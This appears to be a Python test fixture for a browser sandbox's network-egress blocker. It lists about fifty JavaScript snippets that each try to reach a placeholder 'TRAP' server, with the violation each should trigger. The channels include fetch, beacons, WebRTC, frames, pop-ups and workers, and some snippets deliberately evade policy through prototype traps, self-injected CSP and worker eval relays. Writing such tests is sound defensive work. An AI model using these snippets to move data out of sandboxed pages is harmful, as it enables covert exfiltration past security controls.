"""Each network egress channel, as its expected violation code and a script. TRAP is the test's own server."""

REMOTE, WORKER, SERVICE_WORKER = "remote_request", "unapproved_worker", "service_worker"

LISTED_WORKERS = ("listed.js",)
FILES = {
    "listed.js": "onmessage = ({ data }) => eval(data); onconnect = ({ ports }) => (ports[0].onmessage = onmessage);",
    "unlisted.js": "fetch('http://TRAP/'); new WebSocket('ws://TRAP/');",
    "empty.html": "<!doctype html>",
}

_RTC = """
  const peer = new Peer({ iceServers: [
    { urls: "stun:UDP_TRAP" }, { urls: "turn:UDP_TRAP", username: "a", credential: "b" },
  ] });
  peer.createDataChannel("");
  peer.setLocalDescription();
"""
_FRAME = 'document.body.appendChild(document.createElement("iframe"))'


def build_markup(html):
    return f"document.body.append(document.createRange().createContextualFragment(`{html}`));"


def _post_to_listed_worker(start, script):
    return f"{start}.postMessage(`{script}`);"


CHANNELS = {
    "fetch": (REMOTE, "fetch('http://TRAP/', { mode: 'no-cors' })"),
    "https": (REMOTE, "fetch('https://TRAP/')"),
    "xhr": (REMOTE, "const x = new XMLHttpRequest(); x.open('GET', 'http://TRAP/'); x.send()"),
    "beacon": (REMOTE, "navigator.sendBeacon('http://TRAP/', 'x')"),
    "websocket": (REMOTE, "new WebSocket('ws://TRAP/')"),
    "event_source": (REMOTE, "new EventSource('http://TRAP/')"),
    "webtransport": (REMOTE, "new WebTransport('https://UDP_TRAP/')"),
    "import": (REMOTE, "import('http://TRAP/a.js')"),
    "image": (REMOTE, "new Image().src = 'http://TRAP/'"),
    "video": (REMOTE, build_markup("<video autoplay src='http://TRAP/'></video>")),
    "style_sheet": (REMOTE, build_markup("<style>body { background: url(http://TRAP/) }</style>")),
    "font": (REMOTE, "new FontFace('a', 'url(http://TRAP/)').load()"),
    "prefetch": (REMOTE, build_markup("<link rel=prefetch href='http://TRAP/'>")),
    "preload": (REMOTE, build_markup("<link rel=preload as=fetch href='http://TRAP/'>")),
    "preconnect": (REMOTE, build_markup("<link rel=preconnect href='http://TRAP/'>")),
    "dns_prefetch": (REMOTE, build_markup("<div><link rel=dns-prefetch href='//TRAP/'></div>")),
    "speculation_rules": (
        REMOTE,
        build_markup('<script type=speculationrules>{"prefetch": [{"urls": ["http://TRAP/"]}]}</script>'),
    ),
    "form": (REMOTE, build_markup("<form id=f method=post action='http://TRAP/'></form>") + "f.submit()"),
    "ping": (REMOTE, build_markup("<a id=a href='#' ping='http://TRAP/'>a</a>") + "a.click()"),
    "download": (REMOTE, build_markup("<a id=a download href='http://TRAP/'>a</a>") + "a.click()"),
    "navigation": (REMOTE, "location = 'http://TRAP/'"),
    "https_navigation": (REMOTE, "location = 'https://TRAP/'"),
    "meta_refresh": (REMOTE, build_markup("<meta http-equiv=refresh content='0;url=http://TRAP/'>")),
    "pop_up": (REMOTE, "open('http://TRAP/')"),
    "pop_up_without_opener": (REMOTE, "open('https://TRAP/', '', 'noopener')"),
    "fetch_in_pop_up": (REMOTE, "open().fetch('http://TRAP/')"),
    "frame": (REMOTE, build_markup("<iframe src='http://TRAP/'></iframe>")),
    "object": (REMOTE, build_markup("<object data='http://TRAP/'></object>")),
    "fetch_in_fresh_frame": (REMOTE, f"{_FRAME}.contentWindow.fetch('http://TRAP/')"),
    "image_in_sandboxed_frame": (
        REMOTE,
        build_markup("<iframe sandbox srcdoc='<img src=http://TRAP/>'></iframe>"),
    ),
    "behind_a_policy_of_its_own": (
        REMOTE,
        """document.head.innerHTML += `<meta http-equiv=content-security-policy content="connect-src 'none'">`;
        addEventListener('securitypolicyviolation', (event) => event.stopImmediatePropagation(), true);
        fetch('http://TRAP/')""",
    ),
    "webrtc": (REMOTE, f"const Peer = RTCPeerConnection; {_RTC}"),
    "webrtc_by_prototype": (REMOTE, f"const Peer = RTCPeerConnection.prototype.constructor; {_RTC}"),
    "webrtc_by_inherited_trap": (
        REMOTE,
        "let Peer = RTCPeerConnection; Object.prototype.has = (original) => (Peer = original); 'x' in Peer;"
        + _RTC,
    ),
    "webrtc_in_fresh_frame": (REMOTE, f"const Peer = {_FRAME}.contentWindow.RTCPeerConnection; {_RTC}"),
    "webrtc_in_loading_frame": (
        REMOTE,
        build_markup("<iframe src=empty.html></iframe>")
        + f"const Peer = frames[0].RTCPeerConnection; {_RTC}",
    ),
    "webrtc_in_sandboxed_frame": (
        REMOTE,
        build_markup(
            f"<iframe sandbox=allow-scripts srcdoc='<script>const Peer = RTCPeerConnection; {_RTC}</script>'>"
        ),
    ),
    "webrtc_in_pop_up": (REMOTE, f"const Peer = open().RTCPeerConnection; {_RTC}"),
    "beacon_on_leaving": (REMOTE, "onpagehide = () => navigator.sendBeacon('http://TRAP/', 'x')"),
    "fetch_in_listed_worker": (
        REMOTE,
        _post_to_listed_worker("new Worker('listed.js')", "fetch('http://TRAP/')"),
    ),
    "websocket_in_listed_worker": (
        REMOTE,
        _post_to_listed_worker("new Worker('listed.js')", "new WebSocket('ws://TRAP/')"),
    ),
    "fetch_in_listed_shared_worker": (
        REMOTE,
        _post_to_listed_worker("new SharedWorker('listed.js').port", "fetch('http://TRAP/')"),
    ),
    "worker": (WORKER, "new Worker('unlisted.js')"),
    "module_worker": (WORKER, "new Worker('unlisted.js', { type: 'module' })"),
    "shared_worker": (WORKER, "new SharedWorker('unlisted.js')"),
    "shared_module_worker": (WORKER, "new SharedWorker('unlisted.js', { type: 'module' })"),
    "blob_worker": (WORKER, "new Worker(URL.createObjectURL(new Blob([`fetch('http://TRAP/')`])))"),
    "data_worker": (WORKER, "new Worker(`data:text/javascript,fetch('http://TRAP/')`)"),
    "worker_of_listed_worker": (
        WORKER,
        _post_to_listed_worker("new Worker('listed.js')", "new Worker('unlisted.js')"),
    ),
    "service_worker": (SERVICE_WORKER, "navigator.serviceWorker.register('unlisted.js')"),
    "listed_file_as_service_worker": (SERVICE_WORKER, "navigator.serviceWorker.register('listed.js')"),
    "service_worker_in_fresh_frame": (
        SERVICE_WORKER,
        f"{_FRAME}.contentWindow.navigator.serviceWorker.register('/unlisted.js')",
    ),
}
